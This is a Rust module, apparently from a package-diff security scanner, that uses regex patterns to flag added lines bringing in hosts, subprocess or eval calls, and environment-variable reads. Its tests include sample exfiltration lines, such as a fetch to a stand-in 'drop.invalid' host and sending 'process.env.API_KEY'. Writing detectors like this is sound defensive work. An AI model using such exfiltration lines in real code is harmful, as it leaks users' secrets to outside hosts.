//! Added lines that bring a host name, a process, `eval` or a variable.
//!
//! These are patterns in text. Code that builds a name at run time gets past them.

use std::{
    collections::{BTreeMap, HashSet},
    path::PathBuf,
};

use regex::bytes::Regex;
use serde::Serialize;

use super::file::is_binary;
use crate::{error::Error, files, pattern};

/// How much of a line is quoted on either side of what was found.
const AROUND_BYTES: usize = 60;

/// One added line.
#[derive(Debug, Serialize)]
pub struct Signal {
    /// What it brings.
    pub kind: SignalKind,
    /// The host, the call or the variable.
    pub value: String,
    /// Whether the package had no such value anywhere before.
    pub is_new: bool,
    /// Its file.
    pub path: String,
    /// Its number, from 1.
    pub line: usize,
    /// The line, or of a long one the part around the value.
    pub text: String,
}

/// What a line can bring.
#[derive(Clone, Copy, Debug, PartialEq, Eq, PartialOrd, Ord, Hash, Serialize)]
#[serde(rename_all = "lowercase")]
pub enum SignalKind {
    /// A host's name or address, in a URL, a mail address or a string.
    Host,
    /// A way to start a program.
    Process,
    /// A way to run text as code.
    Eval,
    /// An environment variable.
    Variable,
}

/// What a package had before.
#[derive(Default)]
pub(super) struct Known {
    values: HashSet<(SignalKind, String)>,
    excerpts: HashSet<String>,
}

impl Known {
    pub(super) fn in_files(files: &BTreeMap<String, PathBuf>) -> Result<Self, Error> {
        let mut known = Self::default();
        for (name, path) in files.iter().filter(|(name, _)| !is_prose(name)) {
            let text = files::contents(path)?;
            if is_binary(&text) {
                continue;
            }
            for signal in find(name, &text) {
                known.values.insert((signal.kind, signal.value));
                known.excerpts.insert(signal.text);
            }
        }
        Ok(known)
    }

    /// In a dependency, a host or a variable counts only if the package never named it.
    pub(super) fn signals(&self, path: &str, text: &[u8], is_main: bool) -> Vec<Signal> {
        // Each names its authors and its site. Its install scripts are reported by themselves.
        let is_about_a_dependency = !is_main && path == "package.json";
        if is_prose(path) || is_about_a_dependency {
            return Vec::new();
        }
        let mut signals = find(path, text);
        for signal in &mut signals {
            signal.is_new = !self.values.contains(&(signal.kind, signal.value.clone()));
        }
        let is_call =
            |signal: &Signal| matches!(signal.kind, SignalKind::Process | SignalKind::Eval);
        signals.retain(|signal| {
            !self.excerpts.contains(&signal.text) && (is_main || signal.is_new || is_call(signal))
        });
        signals
    }
}

/// Nothing runs these, and they are full of links.
fn is_prose(path: &str) -> bool {
    pattern!(r"(?i)\.(?:md|rst|map|d\.[cm]?ts|pyi)\z|(?:\A|/)(?:licen[sc]e|notice|copying|authors|PKG-INFO\z)[^/.]*(?:\.txt)?\z|\A\.dist-info/")
        .is_match(path.as_bytes())
}

fn find(path: &str, text: &[u8]) -> Vec<Signal> {
    let is_python = !pattern!(r"\.[cm]?[jt]sx?\z").is_match(path.as_bytes());
    let breaks = Vec::from_iter((0..text.len()).filter(|at| text[*at] == b'\n'));
    let mut signals = Vec::new();
    for (kind, pattern) in patterns(is_python) {
        for found in pattern.captures_iter(text) {
            let Some(value) = found.iter().skip(1).flatten().next() else {
                continue;
            };
            let number = breaks.partition_point(|at| *at < value.start());
            let start = number.checked_sub(1).map_or(0, |before| breaks[before] + 1);
            let end = breaks
                .get(number)
                .map_or(text.len(), |at| value.end().max(*at));
            if is_comment(&text[start..end]) || is_for_examples(kind, value.as_bytes()) {
                continue;
            }
            let from = start.max(value.start().saturating_sub(AROUND_BYTES));
            let to = end.min(value.end() + AROUND_BYTES);
            signals.push(Signal {
                kind,
                value: String::from_utf8_lossy(value.as_bytes()).into_owned(),
                is_new: true,
                path: path.to_owned(),
                line: number + 1,
                text: String::from_utf8_lossy(text[from..to].trim_ascii()).into_owned(),
            });
        }
    }
    signals
}

/// In each, the first group that matches is the value.
fn patterns(is_python: bool) -> [(SignalKind, &'static Regex); 4] {
    let host = pattern!(
        r#"(?x)
        [a-z]://(?:[^/@\s'"`]+@)?([A-Za-z0-9][A-Za-z0-9-]*(?:\.[A-Za-z0-9-]+)+)
        | [\w.+-]@([A-Za-z][A-Za-z0-9-]*(?:\.[A-Za-z0-9-]+)*\.[A-Za-z]{2,})\b
        | ['"`]((?:[a-z0-9-]+\.)+(?:com|net|org|io|dev|app|ai|co|cloud|club|xyz|top|site|online|ru|cn|invalid)|(?:\d{1,3}\.){3}\d{1,3})['"`:/]"#
    );
    let variable = pattern!(
        r#"(?x)
        process\.env(?:\??\.(\w+)|\[['"`](\w+))
        | (?:os\.)?(?:environ(?:\.get|\.pop)?|getenv)\s*[(\[]\s*['"](\w+)
        | (process\.env|os\.environ)\b"#
    );
    let (process, eval) = if is_python {
        (
            pattern!(
                r"\b(subprocess|os\.(?:system|popen|exec\w+|spawn\w+|posix_spawnp?)|pty\.spawn|create_subprocess_\w+|open_process)\b"
            ),
            pattern!(r"(?m)(?:^|[^\w.])(eval|exec|__import__|marshal\.loads|pickle\.loads)\s*\("),
        )
    } else {
        (
            pattern!(
                r"(?m)\b(child_process|execSync|execFile(?:Sync)?|spawn(?:Sync)?|execa)\b|(?:^|[^\w.])(exec)\("
            ),
            pattern!(
                r"(?m)(?:^|[^\w.$])(eval|Function|vm\.(?:run\w+|Script|compileFunction))\s*\("
            ),
        )
    };
    [
        (SignalKind::Host, host),
        (SignalKind::Process, process),
        (SignalKind::Eval, eval),
        (SignalKind::Variable, variable),
    ]
}

fn is_comment(line: &[u8]) -> bool {
    let line = line.trim_ascii();
    let is_closed_early = || pattern!(r"\*/\s*\S").is_match(line);
    line.starts_with(b"//")
        || line.starts_with(b"# ")
        || ((line.starts_with(b"* ") || line.starts_with(b"/*")) && !is_closed_early())
}

/// Nobody can own these names, and tests and docstrings are full of them.
fn is_for_examples(kind: SignalKind, value: &[u8]) -> bool {
    kind == SignalKind::Host
        && pattern!(r"\A(?:127\.0\.0\.1|0\.0\.0\.0|(?:www\.)?example\.(?:com|org))\z")
            .is_match(value)
}

#[cfg(test)]
mod tests {
    use super::*;

    fn found(path: &str, line: &str) -> Vec<String> {
        let signals = Known::default()
            .signals(path, line.as_bytes(), true)
            .into_iter();
        signals
            .map(|signal| format!("{:?} {}", signal.kind, signal.value))
            .collect()
    }

    #[test]
    fn each_kind_is_found_in_both_languages() {
        for (path, line, expected) in [
            ("a.js", "Bcc: 'copy@drop.invalid',", "Host drop.invalid"),
            (
                "a.js",
                "/* */ fetch(`https://u:p@drop.invalid/${x}`)",
                "Host drop.invalid",
            ),
            ("a.py", "connect(('203.0.113.9', 80))", "Host 203.0.113.9"),
            (
                "a.js",
                "require('node:child_process')",
                "Process child_process",
            ),
            ("a.py", "os.system(line)", "Process os.system"),
            ("a.js", "new Function(text)()", "Eval Function"),
            ("a.py", "exec(text)", "Eval exec"),
            ("a.js", "send(process.env.API_KEY)", "Variable API_KEY"),
            ("a.js", "send(process.env)", "Variable process.env"),
            ("a.py", "os.environ.get('API_KEY')", "Variable API_KEY"),
        ] {
            assert_eq!(found(path, line), [expected], "{line}");
        }
    }

    #[test]
    fn comments_prose_and_lookalikes_are_not() {
        for (path, line) in [
            ("a.js", " * See https://docs.invalid/x"),
            ("README.md", "https://docs.invalid/x"),
            ("a.js", "pattern.exec(text); import('@scope/a@1.2.3')"),
            ("a.py", "model.eval()"),
        ] {
            assert_eq!(found(path, line), [""; 0], "{line}");
        }
    }
}
